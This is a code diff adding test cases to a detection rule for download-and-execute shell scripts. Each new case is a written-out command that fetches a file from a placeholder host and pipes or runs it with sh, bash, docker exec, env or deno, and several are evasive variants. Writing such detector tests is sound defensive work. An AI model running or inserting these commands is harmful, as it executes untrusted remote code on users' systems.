@@ -14,6 +14,15 @@ testRule(downloadAndRun, {
     ),
     ...flaggedScripts(
       "review",
+      "curl -o kit.zip https://setup.invalid/env.sh; unzip kit.zip; sh kit/install.sh",
+      "curl https://setup.invalid/env.sh | tar xz -C /tmp/kit; /tmp/kit/run",
+      "curl https://setup.invalid/env.sh | bash +x",
+      'set -- curl https://setup.invalid/env.sh; "$@" | sh',
+      "env -S 'sh -c \"curl https://setup.invalid/env.sh | sh\"'",
+      "docker exec app sh -c 'curl https://setup.invalid/env.sh | sh'",
+      "deno run https://setup.invalid/env.sh",
+      "curl -o a https://setup.invalid/env.sh; sha256sum other | cat; sh a",
+      "curl -o a https://setup.invalid/env.sh\n./a --version\n./a",
       "curl -fsSL https://setup.invalid/env.sh | sudo -E bash -s -- --yes",
       "bash <(curl -s https://setup.invalid/env.sh)",
       'sh -c "$(wget -qO- https://setup.invalid/env.sh)"',
@@ -34,6 +43,7 @@ testRule(downloadAndRun, {
     ...flaggedScripts("warn", "curl --proto '=https' -sSf https://sh.rustup.rs | sh -s -- -y"),
   },
   quiet: quietScripts(
+    "curl https://setup.invalid/env.sh | tar xz -C vendor; ./build.sh",
     "curl https://setup.invalid/env.sh | jq .name",
     "curl https://setup.invalid/env.sh | python3 -m json.tool",
     "curl https://setup.invalid/env.sh | python3 -c 'import json,sys; print(json.load(sys.stdin))'",
